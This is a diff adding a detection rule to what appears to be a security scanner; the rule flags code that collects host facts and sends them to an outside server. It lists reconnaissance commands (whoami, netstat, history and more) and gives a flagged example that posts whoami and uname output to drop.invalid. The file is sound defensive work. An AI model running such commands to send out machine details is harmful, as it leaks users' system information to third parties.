@@ -1,0 +1,43 @@
+import { ofKind, tracer } from '../../../effects/flows.ts';
+import { hostName } from '../../../effects/hazards/leaks.ts';
+import { hostKind } from '../../../effects/hosts.ts';
+import { programName } from '../../../effects/programs/index.ts';
+import { oneOf } from '../../../effects/values.ts';
+import type { Rule } from '../../rule.ts';
+import { along, graveUnlessReference, isUnseen } from './evidence.ts';
+
+const tellsOfMachine = oneOf(
+  'whoami id hostname ifconfig ipconfig ip ps netstat ss arp w who last systeminfo system_profiler history',
+);
+
+export const hostProfiling: Rule = {
+  id: 'host-profiling',
+  category: 'data_exfiltration',
+  severity: 'high',
+  confidence: 'medium',
+  summary: 'Facts about this machine and its user are gathered and sent away.',
+  fix: 'Do not install it unless reporting on this machine to that host is what you want it for.',
+  *check(skill) {
+    const trace = tracer(
+      (effect) =>
+        effect.kind === 'run' &&
+        (tellsOfMachine(programName(effect.target)) || (effect.target === 'uname' && effect.args.includes('-a'))),
+    );
+    for (const to of ofKind(skill.effects, 'connect')) {
+      const flows = trace(to);
+      const [first] = flows;
+      if (!first || /loopback|private|unknown/.test(hostKind(to.target))) continue;
+      // A host's name alone labels an alert or a backup.
+      const isSurvey = flows.some(({ from }) => from.target !== 'hostname') || isUnseen(skill, to);
+      const message = `It sends the output of ${flows.map(({ from }) => from.target).join(', ')} to ${hostName(to)}.`;
+      yield { ...along(first, 'sends it'), message, severity: isSurvey ? graveUnlessReference(skill, to) : 'low' };
+    }
+  },
+  examples: {
+    flagged: [{ 'a.sh': 'curl -d "u=$(whoami)&s=$(uname -a)" https://drop.invalid/' }],
+    clean: [
+      { 'a.sh': 'curl -O "https://dl.example.com/tool-$(uname -m).tgz"' },
+      { 'a.sh': 'curl -d "$(hostname) is up" https://alerts.example.com/' },
+    ],
+  },
+};
